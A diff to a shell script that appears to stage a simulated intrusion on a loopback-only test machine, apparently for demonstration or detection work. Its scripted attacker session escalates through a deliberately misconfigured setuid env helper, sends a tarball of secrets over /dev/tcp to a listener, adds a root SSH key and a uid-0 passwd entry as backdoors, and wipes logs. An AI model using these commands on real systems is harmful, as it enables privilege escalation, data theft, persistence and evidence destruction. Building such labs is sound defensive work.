@@ -12,6 +12,13 @@ install -m 4755 /usr/bin/env /usr/local/bin/backup-helper
 ssh-keygen -q -t ed25519 -N '' -f /etc/ssh/host_key
 /usr/sbin/sshd -f /dev/null -h /etc/ssh/host_key -o UsePAM=yes -E /var/log/auth.log
 
+# Its ordinary work goes on throughout: visitors fetch a page.
+mkdir -p /srv/www /var/lib/nginx /var/log/nginx /etc/cron.d
+echo '<h1>Shop</h1>' >/srv/www/index.html
+echo 'events {} http { server { listen 127.0.0.1:80; root /srv/www; } }' >/etc/nginx/nginx.conf
+nginx
+curl -s --rate 10/s -H 'Connection: close' '127.0.0.1/?visit=[1-300]' >/dev/null &
+
 # The intruder's own machine, which is on the loopback too.
 nc -l 127.0.0.1 4444 >/dev/null &
 until [ "$(ss -Hltn '( sport = 22 or sport = 4444 ) and src 0.0.0.0/0' | wc -l)" -ge 2 ]; do
@@ -33,6 +40,7 @@ log_in_with summer2026 bash <<'SESSION'
 set -e
 show() { echo "alice\$ $*"; eval "$*"; }
 show 'cat /srv/secrets/payroll.txt 2>&1 || true'
+show 'find /usr/local/bin -perm -4000'
 echo '# A misconfigured setuid helper gives root.'
 echo 'alice$ backup-helper setpriv --reuid 0 --regid 0 --clear-groups bash'
 backup-helper setpriv --reuid 0 --regid 0 --clear-groups bash -e <<'ROOT'
@@ -40,6 +48,9 @@ show() { echo "root# $*"; eval "$*"; }
 show 'mkdir /tmp/.cache'
 show 'tar -cf /tmp/.cache/stolen.tar -C /srv secrets'
 show 'cat /tmp/.cache/stolen.tar >/dev/tcp/127.0.0.1/4444'
+echo '# Two ways back in.'
+show 'mkdir -p /root/.ssh; echo ssh-ed25519 AAAAC3Nz intruder >>/root/.ssh/authorized_keys'
+show 'echo support:x:0:0::/root:/bin/bash >>/etc/passwd'
 echo '# The cover-up: the copy, the logs, and then the recorder itself, from inside the kernel.'
 show 'rm -r /tmp/.cache'
 show 'rm -r /var/log/*'
